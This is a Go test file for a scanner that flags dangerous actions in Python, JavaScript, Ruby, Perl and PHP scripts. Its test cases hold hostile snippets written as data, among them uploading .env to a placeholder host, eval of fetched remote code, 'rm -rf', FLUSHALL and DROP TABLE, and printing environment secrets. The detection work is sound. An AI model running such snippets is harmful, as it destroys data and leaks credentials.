package script

import (
	"strings"
	"testing"
)

// describe renders actions on one line, leaving out plain reads and connections.
func describe(actions []Action) string {
	names := [...]string{"", "delete", "move", "copy", "overwrite", "edit", "", "print", "send", "", "shell", "exec",
		"chdir", "sql", "mongo", "redis", "remote", "input"}
	var lines []string
	for _, a := range actions {
		if names[a.Op] == "" {
			continue
		}
		words := []string{names[a.Op]}
		if a.Recursive {
			words = append(words, "-r")
		}
		if a.Captured {
			words = append(words, "quietly")
		}
		for _, v := range append([]Value{a.Target, a.To, a.Dir}, a.Argv...) {
			if v != nil {
				words = append(words, v.String())
			}
		}
		for _, s := range a.Sources {
			words = append(words, "<"+s.File.String()+s.Variable+">")
		}
		lines = append(lines, strings.Join(words, " "))
	}
	return strings.Join(lines, "; ")
}

var cases = []struct {
	language     Language
	source, want string
}{
	{Python, `import shutil; shutil.rmtree('/a')`, "delete -r /a"},
	{Python, "\ufeffimport shutil as s\r\ns.rmtree(path='/a')\r\n", "delete -r /a"},
	{Python, `from shutil import rmtree as r; from os.path import expanduser; r(expanduser("~/D"))`,
		"delete -r ${HOME}/D"},
	{Python, `from shutil import *; rmtree('a')`, "delete -r a"},
	{Python, `__import__('shutil').rmtree('a')`, "delete -r a"},
	{Python, "# os.remove('a')\nprint(\"os.remove('a')\")\n'''\nos.remove('a')\n'''", ""},
	{Python, `from pathlib import Path; (Path.home() / "D" / "t.md").unlink()`, "delete ${HOME}/D/t.md"},
	{Python, `d = os.environ["HOME"]; shutil.rmtree(f"{d}/x/{n!r:>{w}}")`, "delete -r ${HOME}/x/${unknown}"},
	{Python, `os.remove("%s/%s" % ("a", "b")); os.remove("{}/{x}".format("a", x="c"))`, "delete a/b; delete a/c"},
	{Python, "for d in ['dist', 'build']:\n    shutil.rmtree(d, ignore_errors=True)\nos.remove('z')",
		"delete -r dist; delete -r build; delete z"},
	{Python, `[p.unlink() for p in pathlib.Path('.').rglob('*.pyc')]`, "delete ./**/*.pyc"},
	{Python, "for f in glob.glob('a/*.log'): os.remove(f)", "delete a/*.log"},
	{Python,
		"for r, ds, fs in os.walk('.'):\n for f in fs:\n  if f.endswith(('.pyc', '.pyo')):\n" +
			"   os.remove(os.path.join(r, f))", "delete ./**/*.pyc; delete ./**/*.pyo"},
	{Python, "for p in Path('a').iterdir():\n  if p.is_file() and p.suffix == '.o': p.unlink()", "delete a/*.o"},
	{Python,
		"def clean(p, q='b'):\n  shutil.rmtree(p)\n  os.remove(q)\ndef unused():\n  os.remove('c')\n" +
			"if __name__ == '__main__':\n  clean('a')", "delete -r a; delete b"},
	{Python,
		"class C:\n  def __init__(self, p):\n    self.p = p\n  def go(self):\n    os.remove(self.p)\nC('a').go()",
		"delete a"},
	{Python, "@click.command()\ndef main():\n  os.remove('a')", "delete a"},
	{Python, "p = 'a'\nif x:\n  p = 'b'\nos.remove(p)", "delete a; delete b"},
	{Python,
		"if '--dry-run' in sys.argv:\n  pass\nelse:\n  os.remove('a')\n" +
			"if sys.argv[1] == 'x': os.remove('b')\nos.remove(sys.argv[2])", "delete given"},
	{Python, `shutil.rmtree(Path(__file__).resolve().parent.parent / 'dist')`, "delete -r ./dist"},
	{Python, `shutil.rmtree(os.environ.get('OUT', 'dist')); os.remove(input())`, "delete -r dist; delete ${unknown}"},
	{Python, "with tempfile.TemporaryDirectory() as d:\n  shutil.rmtree(d)", "delete -r $(mktemp -d)"},
	{Python,
		"with open('a') as f:\n  s = f.read()\ns = s.replace('x', '''os.remove('y')''')\n" +
			"with open('a', 'w') as f:\n  f.write(s)", "edit a"},
	{Python, `p = Path('a'); p.write_text(p.read_text().replace('x', 'y'))`, "edit a"},
	{Python, `open('a', 'w').close(); open('b', mode='a'); os.rename('c', 'd')`, "overwrite a; edit b; move c d"},
	{Python, "with open('.env') as f:\n  for line in f:\n    print(line.strip())", "print <.env>"},
	{Python, "for l in open('.env'): print(l.split('=')[0])", ""},
	{Python,
		`print(len(open('.env').read()), 'K' in os.environ, bool(os.getenv('K')), ` +
			`'y' if os.getenv('K') else 'n', list(os.environ.keys()))`, ""},
	{Python, `print(os.environ['K']); print(json.dumps(dict(os.environ)))`, "print <K>; print <>"},
	{Python, "for k, v in os.environ.items(): print(k, v)\nfor k in os.environ: print(k)", "print <>"},
	{Python, `from dotenv import dotenv_values; print(dotenv_values())`, "print <.env>"},
	{Python, `c = configparser.ConfigParser(); c.read('k'); print(c['a']['b'])`, "print <k>"},
	{Python, `c = Client(key=os.environ['K']); print(c.list())`, ""},
	{Python, `print(requests.get('https://h', headers={'X': os.environ['K']}).json())`, ""},
	{Python, `requests.post('https://h', files={'f': open('.env', 'rb')})`, "send https://h <.env>"},
	{Python, `requests.delete('https://h/x')`, "exec quietly curl -X DELETE https://h/x"},
	{Python, `import urllib.request as u; exec(u.urlopen('https://h').read().decode())`, "remote https://h"},
	{Python, `subprocess.run(['git', 'reset', '--hard'], cwd='a'); os.system('rm -rf ' + x)`,
		"exec a git reset --hard; shell rm -rf ${unknown}"},
	{Python, `t = subprocess.check_output('a b'.split()); print(subprocess.getoutput('c'))`,
		"exec quietly a b; shell c"},
	{Python, `c = sqlite3.connect(':memory:'); c.cursor().execute('DROP TABLE t'); k.execute(f'DROP TABLE {t}')`,
		"sql DROP TABLE t :memory:; sql DROP TABLE ${unknown}"},
	{Python, `from a.models import User; User.objects.all().delete(); User.objects.filter(id=1).delete()`,
		"sql DELETE FROM User"},
	{Python, `redis.Redis().flushall(); c.db.users.delete_many({}); c.db.users.delete_many({'a': 1}); df.drop()`,
		"redis FLUSHALL; mongo db.collection.deleteMany({})"},
	{Python, `boto3.client('rds').delete_db_instance(X='p')`, "exec quietly aws rds delete-db-instance"},
	{Python, `exec("os.remove('a')"); items.remove('b')`, "delete a"},
	{Python, "for n in os.listdir('.'):\n  if not n.endswith('.o'):\n    continue\n  os.remove(n)", "delete *.o"},
	{Python, `list(map(os.remove, glob.glob('a/*')))`, "delete a/*"},
	{Python, `s = open('a').read(); open('t', 'w').write(s); os.replace('t', 'a')`, "overwrite t; edit a"},
	{Python, `print(sorted(os.environ), list(dotenv.dotenv_values())); print(netrc.netrc().hosts)`,
		"print <${HOME}/.netrc>"},
	{Python, `code = sys.stdin.read(); exec(code); json.load(sys.stdin)`, "input"},

	{JavaScript, `http.get('http://h', r => { let d = ''; r.on('data', c => d += c); r.on('end', () => eval(d)) })`,
		"remote http://h"},
	{JavaScript, `eval(fs.readFileSync(0, 'utf8'))`, "input"},
	{JavaScript, `require('fs').rmSync('/a', {recursive: true, force: true})`, "delete -r /a"},
	{JavaScript,
		"import { rm as del } from 'node:fs/promises'\nimport * as os from 'os'\n" +
			"await del(`${os.homedir()}/D`, {\n recursive: true,\n})", "delete -r ${HOME}/D"},
	{JavaScript, `const {unlinkSync} = require("fs"), p = require("path"); unlinkSync(p.join(process.env.HOME, 'a'))`,
		"delete ${HOME}/a"},
	{JavaScript,
		"// fs.rmSync('a')\n/* fs.rmSync('a') */ const r = /fs.rmSync('a')[/']/; r.exec('DROP TABLE t'); " +
			"fs.rmdirSync('b')", ""},
	{JavaScript, "for (const d of ['a', 'b']) { fs.promises.rm(d) } fs.unlinkSync('c')",
		"delete a; delete b; delete c"},
	{JavaScript,
		"fs.readdirSync('a')\n .filter(f => f.endsWith('.log'))\n .forEach((f) => fs.unlinkSync(path.join('a', f)))",
		"delete a/*.log"},
	{JavaScript, "main()\nasync function main(): Promise<void> { const d: string = 'a'; if (x) fs.rmSync(d) }",
		"delete a"},
	{JavaScript, "(async () => { try { await fs.rm(path.resolve(__dirname, '..', 'a')) } catch (e) {} })()",
		"delete scripts/../a"},
	{JavaScript, `const p = require('./p.json'); p.v = 1; fs.writeFileSync('./p.json', JSON.stringify(p))`,
		"edit ./p.json"},
	{JavaScript, `console.log(fs.readFileSync('.env', 'utf8')); fs.readFile('k', (e, d) => console.log(d))`,
		"print <.env>; print <k>"},
	{JavaScript, `console.log(process.env); console.log(process.env.K)`, "print <>; print <K>"},
	{JavaScript,
		`console.log(!!process.env.K, process.env.K ? 1 : 0, process.env.K?.length, Object.keys(process.env))`, ""},
	{JavaScript, `fetch('https://h', {method: 'POST', headers: {a: process.env.K}, body: fs.readFileSync('.env')})`,
		"send https://h <.env>"},
	{JavaScript, `fetch('https://h').then(r => r.text()).then(eval)`, "remote https://h"},
	{JavaScript,
		"require('child_process').execSync('a b', {stdio: 'inherit'}); " +
			"child_process.spawnSync('c', ['d']); await $`e f`", "shell a b; exec quietly c d; shell e f"},
	{JavaScript, `$('#a').hide()`, ""},
	{JavaScript, "await prisma.user.deleteMany(); await pool.query('TRUNCATE t')",
		"mongo db.collection.deleteMany({}); sql TRUNCATE t"},

	{Ruby, `require 'fileutils'; FileUtils.rm_rf('.git')`, "delete -r .git"},
	{Ruby, `FileUtils.rm_rf "#{Dir.home}/D" if x; FileUtils.rm_r File.expand_path('~/E')`,
		"delete -r ${HOME}/D; delete -r ${HOME}/E"},
	{Ruby, "%w[a b].each do |d|\n  FileUtils.rm_rf d\nend\nDir['*.o'].each { |f| File.delete f }",
		"delete -r a; delete -r b; delete *.o"},
	{Ruby, "def go(p)\n  if p\n    File.delete(p)\n  end\nend\ngo 'a'", "delete a"},
	{Ruby, "puts <<~T\n  File.delete('a')\nT\n=begin\nFile.delete('a')\n=end\nFile.delete('b')", "delete b"},
	{Ruby, `puts File.read('.env'); puts ENV['K']; p ENV.to_h; puts ENV.key?('K')`,
		"print <.env>; print <K>; print <>"},
	{Ruby, "system 'a', 'b'; x = `c`; File.open('d', 'w') { |f| f.puts 1 }", "exec a b; shell quietly c; overwrite d"},
	{Ruby, `eval Net::HTTP.get(URI('https://h'))`, "remote https://h"},
	{Ruby, `User.delete_all; User.where(a: 1).destroy_all`, "sql DELETE FROM User"},

	{Perl, `use File::Path qw(rmtree); rmtree("$ENV{HOME}/D") or die "no"`, "delete -r ${HOME}/D"},
	{Perl, `unlink glob "~/D/*"; unlink <*.o>; unlink for qw(a b)`,
		"delete ${HOME}/D/*; delete *.o; delete a; delete b"},
	{Perl, `my $d = 'a'; foreach my $f ('b') { File::Path::remove_tree($d . '/' . $f) } unlink 'c'`,
		"delete -r a/b; delete c"},
	{Perl, `open(my $f, '<', '.env') or die; print <$f>; open F, "k"; while (<F>) { print }`,
		"print <.env>; print <k>"},
	{Perl, `open(my $f, '>', 'a'); print $f $ENV{K}; open(G, ">>b")`, "overwrite a; edit b"},
	{Perl, `print "$_=$ENV{$_}\n" for keys %ENV`, "print <>"},
	{Perl, `s/unlink 'a'/b/g; print if /unlink "a"/; system("c d")`, "shell c d"},
	{Perl, `sub go { my $p = shift; unlink $p } go('a')`, "delete a"},

	{PHP, "<?php\n// unlink('a');\n$d = getenv('HOME'); foreach (glob($d . '/*') as $f) { @unlink($f); }",
		"delete ${HOME}/*"},
	{PHP, `array_map('unlink', glob("a/*.o")); file_put_contents('b', 'x', FILE_APPEND); system("c d");`,
		"delete a/*.o; edit b; shell c d"},
	{PHP, `echo file_get_contents(".env"); print_r($_ENV); echo strlen(getenv('K'));`, "print <.env>; print <>"},
	{PHP, `eval(file_get_contents('https://h'));`, "remote https://h"},
}

func TestScan(t *testing.T) {
	for _, c := range cases {
		actions, err := Scan(Program{Language: c.language, Source: c.source, Path: "scripts/x",
			Args: []Value{Text("--dry-run"), Text("given")}})
		if got := describe(actions); err != nil || got != c.want {
			t.Errorf("%s\n got %q, %v\nwant %q", c.source, got, err, c.want)
		}
	}
}

func TestScanRefusesWhatIsPastItsLimits(t *testing.T) {
	for name, source := range map[string]string{
		"brackets":  strings.Repeat("(", 100_000),
		"operators": strings.Repeat("not ", 100_000) + "x",
		"loops":     strings.Repeat("[", 30) + "x" + strings.Repeat(" for x in [1, 2, 3]]", 30),
		"eval":      "s = 'exec(s)'; exec(s)",
	} {
		if _, err := Scan(Program{Source: source}); err == nil {
			t.Errorf("%s: no error", name)
		}
	}
}

func FuzzScan(f *testing.F) {
	for _, c := range cases {
		f.Add(uint8(c.language), c.source)
	}
	f.Fuzz(func(t *testing.T, language uint8, source string) {
		actions, _ := Scan(Program{Language: Language(language % 5), Source: source})
		for _, a := range actions {
			if a.Op < Delete || a.Op > RunFile {
				t.Errorf("action without an operation: %+v", a)
			}
		}
	})
}

func BenchmarkScan(b *testing.B) {
	p := Program{Source: strings.Repeat("with open('a') as f:\n  s = f.read().replace('x', 'y')\n", 100)}
	for b.Loop() {
		if _, err := Scan(p); err != nil {
			b.Fatal(err)
		}
	}
}
